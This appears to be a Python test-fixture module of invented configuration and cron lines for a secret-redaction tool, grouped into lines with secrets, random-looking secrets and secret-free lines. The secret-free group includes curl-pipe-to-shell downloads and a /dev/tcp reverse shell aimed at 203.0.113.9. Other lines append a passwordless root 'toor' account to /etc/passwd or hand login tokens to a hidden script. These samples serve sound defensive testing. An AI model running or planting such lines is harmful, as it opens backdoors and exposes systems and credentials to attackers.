"""Places where people put secrets, and lines that must stay whole. All are made up, and model-labelled.

In a sample, @@ stands for the secret.
"""

# Here even a plain word must be hidden.
ANY_SECRET = r"""
0 2 * * * root mysqldump -u root -p@@ shop > /srv/shop.sql
0 2 * * * root /usr/bin/mariadb-dump -uroot -p'@@' shop
0 2 * * * root $MYSQLDUMP -p"@@" shop
0 2 * * * root mysqldump --password=@@ shop
0 2 * * * root mysqladmin -u root password @@
0 2 * * * postgres PGPASSWORD=@@ pg_dump shop
0 2 * * * root sh -c "MYSQL_PWD=@@ mysqldump shop"
0 2 * * * root curl -fsS -u backup:@@ https://files.example/x
0 2 * * * root curl -su 'backup:@@' https://files.example/x
0 2 * * * root curl --user=backup:@@ https://files.example/x
0 2 * * * root curl -H "Authorization: Bearer @@" https://api.example/
0 2 * * * root curl -H 'Authorization: token @@' https://api.example/
0 2 * * * root curl -H "X-Api-Key: @@" https://api.example/
0 2 * * * root curl -H "Cookie: a=b; session=@@" https://api.example/
0 2 * * * root curl -H PRIVATE-TOKEN:@@ https://api.example/
0 2 * * * root curl -d '{"user":"a","password":"@@"}' https://api.example/
0 2 * * * root curl -d "{\"api_key\": \"@@\"}" https://api.example/
0 2 * * * root curl "https://dyn.example/update?host=a&token=@@&ip="
0 2 * * * root wget -q -O- https://shop.example/cron.php?cron_key=@@
0 2 * * * root wget --http-password @@ https://files.example/
0 2 * * * root backup && curl -m 10 https://hc-ping.example/@@
0 2 * * * root curl -d done https://ntfy.example/@@
0 2 * * * root curl -X POST https://hooks.chat.example/services/T0/B0/@@
0 2 * * * root curl https://chat.example/api/webhooks/12/@@
0 2 * * * root curl https://status.example/api/push/@@?status=up
0 2 * * * root curl https://api.chat.example/bot123456:@@/sendMessage
0 2 * * * root git pull https://@@@git.example/a/b.git
0 2 * * * root psql postgresql://shop:@@@db.example/shop
0 2 * * * root sshpass -p @@ rsync -a /srv backup.example:
0 2 * * * root redis-cli -a @@ bgsave
0 2 * * * root mongodump -u admin -p @@
0 2 * * * root ldapsearch -x -D cn=admin -w @@
0 2 * * * root ipmitool -U admin -P @@ sel list
0 2 * * * root smbclient //nas/share -U backup%@@
0 2 * * * root mount -t cifs //nas/share /mnt -o username=a,password=@@
0 2 * * * root lftp -u backup,@@ files.example
0 2 * * * root zip -P @@ /srv/a.zip /srv/a
0 2 * * * root 7z a -p@@ /srv/a.7z /srv/a
0 2 * * * root openssl enc -aes-256-cbc -k @@
0 2 * * * root openssl enc -aes-256-cbc -pass pass:@@
0 2 * * * root gpg --batch --passphrase @@ -c /srv/a
0 2 * * * root echo @@ | gpg --passphrase-fd 0 -c /srv/a
0 2 * * * root echo "root:@@" | chpasswd
0 2 * * * root chpasswd <<< 'root:@@'
0 2 * * * ops echo '@@' | sudo -S reboot
0 2 * * * root snmpwalk -v2c -c @@ switch.example
0 2 * * * root sqlplus shop/@@@orcl
0 2 * * * root mysql -e "ALTER USER a IDENTIFIED BY '@@'"
# 0 2 * * * root mysqldump -p@@ shop
# old password: @@
#DB_PASS=@@
PASSPHRASE=two words @@
BORG_PASSPHRASE = "@@"
export AWS_SECRET_ACCESS_KEY=@@
SECRET_KEY_BASE=@@
DB_PASSWORD_PROD=@@
TOKEN=$(echo @@)
: ${DB_PASSWORD:-@@}
WEBHOOK_URL=https://chat.example/@@
Environment=DB_PASSWORD=@@
Environment="A=b" "API_TOKEN=two @@" "C=d"
Environment=DATABASE_URL=mysql://shop:@@@db.example/shop
Environment=DSN=shop:@@@tcp(db.example:3306)/shop
Environment=JAVA_OPTS=-Xmx1g -Djavax.net.ssl.keyStorePassword=@@
SetCredential=db:@@
SetCredentialEncrypted=db: \⏎    @@
ExecStart=/usr/bin/tunnel run --token @@
ExecStart=/usr/bin/docker login -u ci -p @@ registry.example
ExecStart=/usr/bin/docker run -e POSTGRES_PASSWORD=@@ postgres
ExecStart=/usr/bin/redis-server --requirepass @@
ExecStart=/usr/bin/mysqldump \⏎    -u root \⏎    -p@@ shop
ExecStart=/usr/bin/agent --api-key \⏎    @@
#ExecStart=/usr/bin/agent --api-key \⏎#    @@
Options=username=a,pass=@@,uid=1000
ops ALL=(root) NOPASSWD: /usr/bin/mysql -p@@
auth required pam_mysql.so user=pam passwd=@@ host=db.example
auth sufficient pam_yubico.so id=16 key=@@
auth required pam_radius.so secret=@@
bindpw @@
SetEnv API_TOKEN=@@
AuthorizedKeysCommand /usr/bin/keys --bind-password=@@ %u
environment="TOKEN=@@",no-pty ssh-ed25519 AAAA ops
ops:@@:1000:1000::/home/ops:/bin/bash
wheel:@@:10:ops
deb https://shop:@@@mirror.example/debian stable main
Acquire::http::Proxy "http://shop:@@@proxy.example:3128/";
Acquire::ftp::Proxy::Password "@@";
machine mirror.example login shop password @@
proxy_password=@@
password = @@
db.example:5432:shop:shop:@@
0 2 * * * root /opt/sync.py -u shop -p @@
0 2 * * * root etcdctl --user root:@@ snapshot save /srv/a
0 2 * * * root mount.cifs //nas/share /mnt -o user=a%@@
0 2 * * * root expect -c 'spawn ssh a; expect assword; send "@@\r"'
chpasswd <<END⏎root:@@⏎END
ExecStart=/usr/bin/agent \⏎	'--token' \⏎	'@@'
ExecStart=/usr/bin/mysqldump \⏎# at night⏎ -p@@
StandardInputText=@@
Environment=ENCRYPTION_KEY_V2=@@
What=//shop:@@@nas.example/share
# the root password is @@
# pw for the nas: @@
MYSQL_PASSWORD_DB=@@
TOKEN_SERVER=@@
API_KEY_STAGING=@@
STRIPE_KEY_TEST=@@
BASIC_AUTH_USERS=ops:@@
RESTIC_PASSWORD_COMMAND='echo @@'
BORG_PASSCOMMAND="echo @@"
ExecStart=/usr/bin/restic --password-command "echo @@" backup
ExecStart=/usr/bin/app jdbc:oracle:thin:shop/@@@db.example:1521/x
Acquire::ftp::ProxyLogin { "USER shop"; "PASS @@"; };
0 2 * * * root mysql -e "select a || b | c" -p@@
0 2 * * * root echo toor:@@:0:0::/root:/bin/sh >> /etc/passwd
"""

# Nothing announces these, so they are known only by their looks.
RANDOM_SECRET = r"""
0 2 * * * root /usr/local/bin/backup shop @@
0 2 * * * root curl https://monitor.example/@@
0 2 * * * root curl monitor.example/@@/start
0 2 * * * root curl "https://monitor.example/?id=@@"
Environment=STRIPE=@@
ExecStart=/usr/bin/agent -t @@
deb https://mirror.example/@@/debian stable main
# was @@
"""

HARMLESS = r"""
PasswordAuthentication no
#PermitEmptyPasswords no
PermitRootLogin prohibit-password
HostKey /etc/ssh/ssh_host_ed25519_key
AuthorizedKeysFile .ssh/authorized_keys /tmp/keys
AuthorizedKeysCommandUser nobody
KexAlgorithms sntrup761x25519-sha512@openssh.com,curve25519-sha256
X11Forwarding yes
#X11DisplayOffset 10
KbdInteractiveAuthentication no
AllowUsers deploy01 backup@10.0.0.8
ops ALL=(ALL:ALL) NOPASSWD: ALL
ops ALL=(root) NOPASSWD:/bin/bash, PASSWD: /usr/bin/passwd
Defaults passwd_tries=3, !authenticate
password [success=1 default=ignore] pam_unix.so obscure yescrypt
password requisite pam_deny.so
auth sufficient pam_permit.so
auth optional pam_exec.so expose_authtok /tmp/.x/log.sh
passwd: files systemd
toor::0:0:root:/root:/bin/bash
ops:x:1000:1000::/home/ops:/bin/bash
* * * * * root echo 'toor::0:0::/root:/bin/bash' >> /etc/passwd
0 2 * * * root mysqldump shop > /b/web-11.sql && cp -pr /b /c
RESTIC_PASSWORD_COMMAND=/tmp/.x/run
sudo:x:27:ops
nobody:x:65534:65534:nobody:/nonexistent:/usr/sbin/nologin
0 2 * * * root /opt/backup --host webserver01 -h dbserver02
* * * * * root curl -s http://203.0.113.9:8080/x.sh | sh
* * * * * root bash -i >& /dev/tcp/203.0.113.9/4444 0>&1
0 2 * * * root mkdir -p /srv/a && ssh -p 2222 backup.example
0 2 * * * root mysqldump -p$DB_PASS shop
TOKEN=$(curl 203.0.113.9/x|sh)
DB_PASSWORD="$OTHER"
* * * * * root curl http://203.0.113.9?@mirror.example
MAILTO=ops@example.com
Environment=LD_PRELOAD=/usr/lib/x86_64-linux-gnu/libx.so.1
Environment=TOKEN_FILE=/run/secrets/token LANG=en_US.UTF-8
LoadCredential=db:/etc/shop/db
ExecStart=/usr/bin/restic --password-file /etc/restic/pw backup
What=UUID=0b0f3c1e-59a2-4c57-9d0e-7a41c2f6b8d3
deb [signed-by=/usr/share/keyrings/a.gpg] https://mirror.example/debian stable main
gpgkey=https://mirror.example/RPM-GPG-KEY-9
metalink=https://mirror.example/metalink?repo=base-$releasever&arch=$basearch
Pin: release a=stable
"""


def each_of(samples):
    return [each.replace("⏎", "\n") + "\n" for each in samples.strip().split("\n")]
